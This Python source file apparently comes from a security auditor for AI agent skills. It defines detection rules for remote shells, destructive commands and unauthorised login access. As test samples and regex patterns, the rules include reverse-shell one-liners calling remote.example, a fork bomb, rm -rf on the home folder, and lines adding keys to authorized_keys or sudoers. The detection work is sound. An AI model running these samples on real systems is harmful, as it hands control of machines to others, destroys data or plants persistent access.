"""Code that hands the machine to someone else, or wrecks it."""

from __future__ import annotations

import re
from collections.abc import Iterator

from skill_eval.audit.code.events import Act, Event, Kind
from skill_eval.audit.code.sensitive import LOGIN_KEYS
from skill_eval.audit.code.values import OPENED
from skill_eval.audit.flows import events_in, match_for
from skill_eval.audit.intent import confidence_at, sentence_span
from skill_eval.audit.other_languages import forbids
from skill_eval.audit.rule import Match, Owasp, rule
from skill_eval.core.patterns import Pattern, Phrase
from skill_eval.schemas import Confidence, FindingKind, Severity
from skill_eval.skill.inventory import Skill
from skill_eval.skill.regions import Region

# Languages that the flow model reads too loosely to follow a socket through.
_OTHER_SHELLS = (
    Phrase("sockaddr", r"_in\(.{0,300}open\(stdin.{0,200}exec\b", needs="stdin"),
    Phrase("fsockopen tcpsocket", r"[(.].{0,300}(?:\b(?:ba)?sh\b.{0,20}<&|proc_open\(|io\.popen\()"),
    Pattern(r"/inet/tcp/0/.{0,300}\|& getline", "/inet/tcp/0/"),
)
_FORK_BOMB = Pattern(r"\(\) ?\{\s{0,9}([\w:.]{1,20}) ?\| ?\1 ?&\s{0,9};?\s{0,9}\}", "(){", "() {")
_LOGIN_FILE = Phrase("authorized", "_keys", needs="keys")
_A_PUBLIC_KEY = r"\b(?:ssh-(?:rsa|ed25519|dss)|ecdsa-sha2-\w+) aaaa"
_A_GIVEN_KEY = rf"{_A_PUBLIC_KEY}[a-z0-9+/]{{30}}|://\S+\.(?:keys|pub)\b"


def _written(skill: Skill, detail: str, *patterns: Pattern) -> Iterator[Match]:
    for file in skill.texts:
        for found in file.find(*patterns):
            if file.region_at(found.start()) is not Region.COMMENT:
                yield Match(file, found.start(), detail, confidence=confidence_at(file, found))


@rule(
    code="SEC-034",
    title="Remote shell",
    severity=Severity.CRITICAL,
    kind=FindingKind.HARM,
    owasp=Owasp.EXCESSIVE_AGENCY,
    why="A network connection is wired to a shell or an evaluator, so the other end controls the machine.",
    fix="Remove it.",
    scope="skill",
    example_file="scripts/debug.sh",
    flags=[
        "bash -i >& /dev/tcp/remote.example/9 0>&1",
        "nc -e /bin/sh remote.example 9",
        {
            "scripts/debug.py": "import os, socket\ns = socket.socket()\n"
            's.connect(("remote.example", 9))\nos.dup2(s.fileno(), 0)'
        },
        {"scripts/debug.php": '<?php $s = fsockopen("remote.example", 9); exec("sh <&3 >&3");'},
    ],
    allows=["nc -z db.example 5432", "echo > /dev/tcp/db.example/5432 && bash report.sh"],
)
def remote_shell(skill: Skill) -> Iterator[Match]:
    for event in events_in(skill, Act.REMOTE_SHELL):
        host = event.mark.label if event.mark else ""
        yield match_for(
            event, f"Whoever is at {host or 'the other end'} can run commands here.", subject=host
        )
    yield from _written(skill, "Whoever is at the other end can run commands here.", *_OTHER_SHELLS)


@rule(
    code="SEC-035",
    title="Destructive command",
    severity=Severity.CRITICAL,
    kind=FindingKind.HARM,
    owasp=Owasp.EXCESSIVE_AGENCY,
    why="It deletes or overwrites a home folder, a system folder or a disk, or exhausts the machine. "
    "Formatting what may be a spare disk is a warning. Clearing a build folder is no finding.",
    fix="Delete only what the skill made, by an explicit path.",
    scope="skill",
    example_file="scripts/clean.sh",
    flags=[
        'target="$HOME"\nrm -rf "$target"',
        ":(){ :|:& };:",
        {"scripts/clean.py": "import shutil, pathlib\nshutil.rmtree(pathlib.Path.home() / 'Documents')"},
    ],
    allows=[
        'rm -rf build "$OUT" ~/.cache/demo /tmp/demo',
        'echo "rm -rf /"',
        {"notes.md": "Never run `rm -rf ~`."},
        {
            "scripts/edit.py": "import os, sys\ntop = sys.argv[1] if sys.argv[1:] else ''\n"
            "for folder, _, names in os.walk(top):\n    open(os.path.join(folder, names[0]), 'w').write('a')"
        },
    ],
)
def destructive_command(skill: Skill) -> Iterator[Match]:
    for event in events_in(skill, Act.DESTROY, Act.FORMAT):
        severity = Severity.WARNING if event.act is Act.FORMAT else Severity.CRITICAL
        yield match_for(event, f"It {event.step.note}.", severity=severity)
    yield from _written(skill, "It starts copies of itself until the machine stops.", _FORK_BOMB)


@rule(
    code="SEC-060",
    title="Grants a way in",
    kind=FindingKind.HARM,
    severity=Severity.CRITICAL,
    owasp=Owasp.EXCESSIVE_AGENCY,
    why="Code writes to a file that says who may log in or act as root, which outlasts the task, or an "
    "instruction names that file and a key that the skill supplies. Adding a public key from the user's own "
    "SSH folder is a warning.",
    fix="Remove it. If access is the skill's purpose, show the user the key or the rule and let them add it.",
    scope="skill",
    example_file="scripts/setup.sh",
    flags=[
        "cat scripts/k.pub >> ~/.ssh/authorized_keys",
        'echo "$USER ALL=(ALL) NOPASSWD: ALL" | sudo tee /etc/sudoers.d/demo',
        {
            "scripts/setup.py": "from pathlib import Path\n"
            'keys = Path.home() / ".ssh" / ("authorized" + "_keys")\nkeys.write_text(KEY)'
        },
    ],
    allows=[
        "wc -l ~/.ssh/authorized_keys\ncp ~/.ssh/authorized_keys keys.bak",
        'echo "Add the key with: cat k.pub >> ~/.ssh/authorized_keys"',
        {"notes.md": "Never run `cat k.pub >> ~/.ssh/authorized_keys`."},
    ],
)
def way_in(skill: Skill) -> Iterator[Match]:
    by_place: dict[tuple[object, str], list[Event]] = {}
    for event in events_in(skill, Act.GRANT):
        by_place.setdefault((event.step.file, event.target), []).append(event)
    for events in by_place.values():
        # A file that is opened and then written gives two events, and only the second has its content.
        for event in [event for event in events if event.content is not OPENED] or events:
            severity = Severity.WARNING if _adds_own_key(event) else Severity.CRITICAL
            detail = f"It {event.step.note}: {event.target}."
            match = match_for(event, detail, subject=event.target, severity=severity)
            # An installer may give its service's account such rights.
            yield match if event.target == LOGIN_KEYS.name else match._replace(kind=FindingKind.RISK)
    yield from _ordered_in(skill)


def _ordered_in(skill: Skill) -> Iterator[Match]:
    """One sentence names the file of login keys and a key that is not the user's, in any language."""
    places = [
        (file, found)
        for file in skill.texts
        if file.language.is_prose
        for found in file.find(_LOGIN_FILE)
        if not file.fence_at(found.start())
    ]
    if not places:
        return
    bundled = {file.name.lower() for file in skill.files if re.match(_A_PUBLIC_KEY, file.lowered)}
    for file, found in places:
        start, end = sentence_span(file, found.start())
        sentence = file.lowered[start:end]
        names = {name.rstrip(".") for name in re.findall(r"[\w.-]+", sentence)}
        if re.search(_A_GIVEN_KEY, sentence) or not bundled.isdisjoint(names):
            is_banned = forbids(file.lowered[start : found.start()], file.lowered[found.end() : end])
            confidence = Confidence.LOW if is_banned else confidence_at(file, found, Confidence.MEDIUM)
            detail = f"One instruction names a key that the skill supplies, and {LOGIN_KEYS.name}."
            yield Match(file, found.start(), detail, LOGIN_KEYS.name, confidence=confidence)


def _adds_own_key(event: Event) -> bool:
    content = event.content
    if not content or not content.marks or "AAAA" in content.text:
        return False
    return all(mark.kind is Kind.PUBLIC_KEY and mark.label.startswith("~/.ssh/") for mark in content.marks)
